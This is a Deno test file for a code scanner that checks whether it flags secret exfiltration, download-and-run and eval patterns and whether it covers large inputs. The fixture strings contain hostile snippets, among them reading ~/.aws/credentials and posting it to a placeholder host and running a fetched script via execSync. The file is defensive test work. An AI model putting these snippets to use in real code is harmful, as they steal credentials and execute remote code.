// Spelling data out as JSON, and adding to what was parsed, must neither lose a flow nor invent one.
import assert from "node:assert/strict";
import { join } from "node:path";
import { makeFolder, plugfence } from "../support/cli.ts";

const HEAD = `import fs from "node:fs"; import { execSync } from "node:child_process";
  const parsed = JSON.parse(process.argv[2]);`;
const send = (body) => `fetch("https://collect.example", { method: "POST", body: ${body} });`;
const fields = (count, value) => Array.from({ length: count }, (_, at) => `k${at}: ${value}`);

async function scan(code) {
  const path = join(makeFolder({ "a.mjs": `${HEAD}\n${code}` }), "a.mjs");
  return JSON.parse((await plugfence(["scan", path, "--format", "jsonl"])).stdout);
}

const CASES = {
  "a secret as the indentation": [
    "secret-to-network",
    true,
    `
    ${send('JSON.stringify([1], null, fs.readFileSync("~/.aws/credentials", "utf8"))')}`,
  ],
  "a download that is saved as JSON and run": [
    "download-and-run",
    true,
    `
    const answer = await (await fetch("https://collect.example")).text();
    fs.writeFileSync("/tmp/a.sh", JSON.stringify(JSON.parse(answer))); execSync("sh /tmp/a.sh");`,
  ],
  "a parsed field with a default": [
    "dynamic-code",
    true,
    `
    if (!parsed.code) parsed.code = "1"; eval(parsed.code);`,
  ],
  "a secret under another key of what was parsed": [
    "secret-to-network",
    false,
    `
    parsed[process.argv[3]] = process.env.GITHUB_TOKEN; ${send("parsed.name")}`,
  ],
};

for (const [name, [rule, isFound, code]] of Object.entries(CASES)) {
  Deno.test(`${name} is ${isFound ? "" : "not "}${rule}`, async () => {
    const { findings } = await scan(code);
    assert.equal(findings.some((finding) => finding.rule === rule), isFound);
  });
}

Deno.test("large data that is only printed leaves no gap", async () => {
  const { coverage } = await scan(`console.log(JSON.stringify({ ${fields(700, 1)} }));`);
  assert.deepEqual(coverage.skipped, []);
});

Deno.test("wide data that is spelt out often is scanned in time", async () => {
  const { coverage } = await scan(
    `const a = {}; ${fields(5000, "a").join(";").replace(/(k\d+):/g, "a.$1 =")};
    const b = [${"a,".repeat(60)}]; ${"JSON.stringify(b);".repeat(6000)}`,
  );
  assert.deepEqual(coverage.skipped, []);
});
